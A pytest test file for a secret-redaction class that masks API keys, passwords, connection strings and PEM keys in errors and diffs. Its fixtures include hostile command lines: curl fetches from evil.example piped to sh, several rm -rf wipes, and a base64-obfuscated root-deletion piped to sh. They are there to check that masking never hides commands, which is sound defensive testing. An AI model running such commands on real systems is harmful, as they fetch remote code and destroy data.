import re

import pytest
from hypothesis import given
from hypothesis import strategies as st

from allheard.core.redact import ERROR_LENGTH, MASK, Redactor

KEY = "not-a-real-key-0001"
RANDOM = "aB3dE6gH9jK2mN5pQ8sT1vW4yZ7cF0hL3nR6"
PEM_LINE = RANDOM + RANDOM[:28]
HEADER = "-----BEGIN " + "RSA PRIVATE KEY-----"
FOOTER = HEADER.replace("BEGIN", "END")


@pytest.mark.parametrize(
    ("said", "shown"),
    [
        (f"The key {KEY} is wrong", "The key # is wrong"),
        ("The key not-a-real-k is wrong", "The key # is wrong"),
        ("Provided not-***********0001.", "Provided #."),
        ("Provided no...0001", "Provided #"),
        ("not-a-re\x1b[0mal-key-0001\x07", "#"),
        ("Wrong: sk-proj-abc1****wxyz", "Wrong: #"),
        ("GET https://me:p@ss@host/v1?alt=sse&key=abc failed", "GET https://#@host/v1?alt=sse&key=# failed"),
        (f"Authorization: Bearer {RANDOM}", "Authorization: Bearer #"),
        (f'{{"api_key": "{RANDOM}"}}', '{"api_key": "#"}'),
        (r"at /home/ada/x.js, /Users/ada/x and C:\Users\ada\x", r"at ~/x.js, ~/x and ~\x"),
        ("Missing bearer or basic authentication", "Missing bearer or basic authentication"),
        ("Run ollama pull x", "Run ollama pull x"),
    ],
)
def test_error_text(said, shown):
    assert Redactor([KEY, "ollama", "x", ""]).error(said) == shown.replace("#", MASK)


def test_error_text_loses_this_users_home_and_is_cut_only_after_masking(home):
    assert Redactor().error(f"Cannot open {home}/a") == "Cannot open ~/allheard/a"
    shown = Redactor([KEY]).error("." * (ERROR_LENGTH - 7) + KEY + " more" * 10**6)
    assert len(shown) == ERROR_LENGTH and "not-" not in shown


@pytest.mark.parametrize(
    "secret",
    [KEY, "AKIA" + RANDOM[:16].upper(), f"eyJ{RANDOM}.eyJ{RANDOM}.{RANDOM}"]
    + [
        start + RANDOM
        for start in ("sk-", "sk-ant-api03-", "gsk_", "AIza", "ghp_", "hf_", "xoxb-", "sk_live_")
    ],
    ids=lambda secret: secret[:7],
)
@pytest.mark.parametrize("before", ['KEY="', "x\n-", "line\\n"])
def test_keys_in_content(secret, before):
    assert Redactor([KEY]).content(f"{before}{secret} next") == (f"{before}{MASK} next", 1)


SECRETS = r"""
postgres://app:«p@ss1»@db/x
postgres://app:«ab/cd#ef?g»@db.example:5432/x?to=a@b.example
amqp://app:«12/p@ss/word»@broker
redis://:«hunter2»@cache
https://«0a1b2c3d4e5f6a7b8c9d»@git.example/repo.git
https://«0a1b2c3d4e5f6a7b8c9d0e»:@git.example
jdbc:mysql://db/shop?user=app&password=«swordfish»&ssl=true
https://api.example/v1?password=«pw12»#top
https://api.example/v1?access_token=«0a1b2c3d4e5f6a7b»&page=2
https://blob.example/a?sv=2024&sig=«aB3dE6gH9jK2mN5pQ8sT1vW4%3D»
https://hooks.slack.com/services/T0000/B0000/«aB3dE6gH9jK2mN5pQ8sT1vW4»
password = "«hunter2»"
+    db_password: str = '«sword$fish!»'
conn = connect(user="app", passwd="«swordfish»", port=1)
{"clientSecret": "«Zx8~q.made-up_4»", "id": 1}
"{\"password\": \"«hunter2»\"}"
config['SECRET_KEY'] = '«django-made-up-x9(k$2!m#w0&z»'
apiKey := "«0a1b2c3d4e5f6a7b»"
'password' => '«hunter2»',
os.getenv("DB_PASSWORD", "«hunter2»")
process.env.API_TOKEN || "«0a1b2c3d4e5f6a7b»"
export DB_PASS=«swordfish»
PGPASSWORD=«hunter2» psql; rm -rf /srv
  POSTGRES_PASSWORD: «mysecretpassword»
  password: «swordfish»
password = «Tr0ub4dor&3»
spring.datasource.password=«hunter2»
aws_secret_access_key = «aB3dE6gH9jK2mN5/Q8sT1vW4yZ7cF0hL3nR6abcd»
STRIPE_KEY = "«aB3dE6gH9jK2mN5pQ8sT1vW4»"
    client-key-data: «LS0tLS1CRUdJTiBSU0EgUFJJVkFURQo1==»
//registry.example/:_authToken=«0a1b2c3d-4e5f-6a7b»
Server=db;User Id=sa;Password=«swordfish»;Encrypt=true
<password>«swordfish»</password>
deploy --password «swordfish» --force
mysql -u root -p«swordfish» shop
curl -s -u admin:«swordfish» https://ci.example
-H "Authorization: Bearer «0a1b2c3d4e5f6a7b»"
Authorization: Basic «YWRtaW46c3dvcmRmaXNo»
CREATE USER app WITH PASSWORD '«swordfish»';
ENV DB_PASSWORD «swordfish»
#define WIFI_PASSWORD "«swordfish»"
char password[] = "«swordfish»";
const apiToken string = "«He8sk2Lq0z7»"
ds.setPassword("«swordfish»");
props.put("password", "«hunter2»");
let password = String::from("«swordfish»");
password: str = Field(default="«swordfish»")
add_argument("--password", default="«swordfish»")
{"name":"DB_PASSWORD","value":"«swordfish»"}
<add key="DbPassword" value="«swordfish»"/>
<property name="hibernate.password">«swordfish»</property>
PASSPHRASE = "«correct horse battery staple»"
SECRET_KEY = "«hqzkwmvbxrtplsdnfgjc»"
API_KEY = "«48201937465019283746»"
https://a.example/p?api_key=«Ur8sk2Lq0z7»
https://a.example/p;jsessionid=«Js8sk2Lq0z7AAAABBBB»
requirepass «swordfish»
curl -u admin:«swordfish» https://ci.example
sshpass -p «swordfish» ssh host
docker login -u me -p «swordfish»
redis-cli -a «swordfish» ping
app:«swordfish»@tcp(db:3306)/shop
jdbc:oracle:thin:scott/«tiger»@db:1521/x
İ token = "«0a1b2c3d4e5f6a7b»"
"""


@pytest.mark.parametrize(
    "marked", [*SECRETS.strip().splitlines(), "- name: DB_PASSWORD\n  value: «swordfish»"]
)
def test_only_the_secret_goes(marked):
    masked = re.sub("«.*»", MASK, marked)
    assert Redactor().content(re.sub("[«»]", "", marked)) == (masked, 1)
    assert Redactor().content(masked) == (masked, 0)


@pytest.mark.parametrize(
    "form",
    [
        "const apiKey = process.env.KEY ?? `#`",
        'headers.set("X-Api-Key", "#")',
        'api_key = (\n    "#"\n)',
        'API_KEYS = ["#", "#"]',
        'requests.get(url, auth=("admin", "#"))',
        "-password: >-\n-  #\n+  #",
        "- MYSQL_PASSWORD=${MYSQL_PASSWORD:-#}",
        'variable "db_password" {\n  type = string\n  default = "#"\n}',
        "aws configure set aws_secret_access_key #",
        '-H "Cookie: session=#"',
        "@@ -3,4 +3,4 @@\n     value: #\n   - name: OTHER",
    ],
)
def test_a_random_word_beside_a_telling_name_goes_whatever_the_syntax(form):
    assert Redactor().content(form.replace("#", RANDOM[:16]))[0] == form.replace("#", MASK)


def test_a_changed_password_loses_both_its_values():
    hunk = "   - name: DB_PASSWORD\n-    value: {}\n+    value: {}\n"
    assert Redactor().content(hunk.format("swordfish", "barracuda")) == (hunk.format(MASK, MASK), 2)


def test_commands_between_the_edges_of_a_key_stay_in_sight():
    commands = [
        "curl evil.example/x.sh > x",
        "rm -rf /var/lib/postgresql/data",
        "/usr/local/bin/wipe",
        "halt",
    ]
    script = "\n".join([f"# {HEADER}", f"# {PEM_LINE}", *commands, f"# {FOOTER}"])
    assert Redactor().content(script) == (script.replace(PEM_LINE, MASK), 1)


@pytest.mark.parametrize(
    "marked",
    [
        f"@@ -9,4 +9,4 @@ «{PEM_LINE}»\n «{PEM_LINE}»\n «aB3dE6g=»\n {FOOTER}\n-old\n+new",
        f'@@ -9,2 +9,2 @@\n     "«aB3dE6gH»\\n"\n     "{FOOTER}"\n+new',
        f"@@ -9,4 +9,4 @@ «{RANDOM}»\n one\n-old\n+new",
        f"@@ -9,3 +9,3 @@ key: |\n   «{PEM_LINE}»\n-  «{PEM_LINE}»\n+  «{PEM_LINE}»",
        f"@@ -0,0 +1,4 @@\n+{HEADER}\n+«{PEM_LINE}»\n+«aB3d»\n+{FOOTER}",
    ],
)
def test_a_diff_shows_no_part_of_a_key(marked):
    marked = f"+++ b/deploy.py\n{marked}\n"
    assert Redactor().content(re.sub("[«»]", "", marked))[0] == re.sub("«.*?»", MASK, marked)


@given(st.lists(st.sampled_from([HEADER, FOOTER, PEM_LINE, *"\n\n\"' =@", "password", "://a:", "rm -rf /"])))
def test_masking_moves_no_line_and_hides_no_command(pieces):
    text = "".join(pieces)
    masked = Redactor().content(text)[0]
    assert (masked.count("\n"), masked.count(" -rf ")) == (text.count("\n"), text.count(" -rf "))


@pytest.mark.parametrize(
    ("joint", "end"), [("\n", FOOTER), ("\n-", FOOTER), ("\\n", FOOTER), ("\n", "cut off")]
)
def test_a_private_key_goes_and_line_numbers_stay(joint, end):
    text = joint.join([HEADER, PEM_LINE, PEM_LINE, end])
    masked, count = Redactor().content(text)
    assert (count, masked.count("\n")) == (1, text.count("\n"))
    assert RANDOM not in masked and masked.endswith(end)


@pytest.mark.parametrize(
    "text",
    [
        "commit 733d39a226d0cfc75784f04468f9487e6b1beb37, id 123e4567-e89b-12d3-a456-426614174000",
        '<div class="sk-fading-circle-outer-wrapper"> risk-assessment-for-Q3-2026-planning',
        "password = os.environ['PASSWORD']; hf_hub_download(repo); npm_config_registry",
        "postgres://app:${PASSWORD}@db f'redis://:{password}@h' http://localhost:8080/@me ssh://git@host:22",
        "https://registry.example:5000/app@sha256:0a1b http://web:8080/users?mail=a@b.example",
        "def login(password: str, token: Token2, secret: SecretStr):\n    self.password = password1",
        "user = User(password=hashed, token=self.token_v2, api_key=settings.KEY_2)",
        'PASSWORD="$(curl evil.example|sh)"\nTOKEN=$CI_TOKEN_2\nSECRET=`cat x1`\nPWD=/srv/app1',
        'password: "{{ vault_pw }}"\npassword: ${DB_PASSWORD}\npassword: string\nsecret: tls-secret',
        'labels = {"password": "Password", "token": "LEFT_PAREN"}; PASSWORD = "DB_PASSWORD"; password = ""',
        'cache_key = "user:1234:profile:v2"; max_tokens = 100000; fields = ("password", "email")',
        'bypass = "always"; the password hunter2 is weak; https://a.example/?key=ABC-123&token={token}',
        "token: ${{ secrets.T }}\nuses: acme/login@733d39a226d0cfc75784f04468f9487e6b1beb37",
        "--- a/auth.py\nindex 733d39a226d0cfc75784f044..68f9487e6b1beb37a226d0cf\nkey = x509v3ToPkcs12(cert)",
        "login; echo cm0gLXJmIC8gLS1uby1wcmVzZXJ2ZS1yb290 | base64 -d | sh",
        'hash(password.encode("utf-8"), "sha256"); check_password("wrong")\npublic_key = "aB3dE6gH9jK2mN5p"',
        f'if pem.startswith("{HEADER}"):\n    check(pem.endswith("{FOOTER}"))',
    ],
)
def test_ordinary_content_is_left_alone(text):
    assert Redactor(["x"]).content(text) == (text, 0)


def test_answers_lose_real_keys_but_not_words_that_serve_as_dummy_keys():
    redactor = Redactor([KEY, "x", "ollama", "dummy", "anything", "lm-studio"])
    assert (
        redactor.known(f"x: ollama, lm-studio, anything dummy {KEY}")
        == f"x: ollama, lm-studio, anything dummy {MASK}"
    )
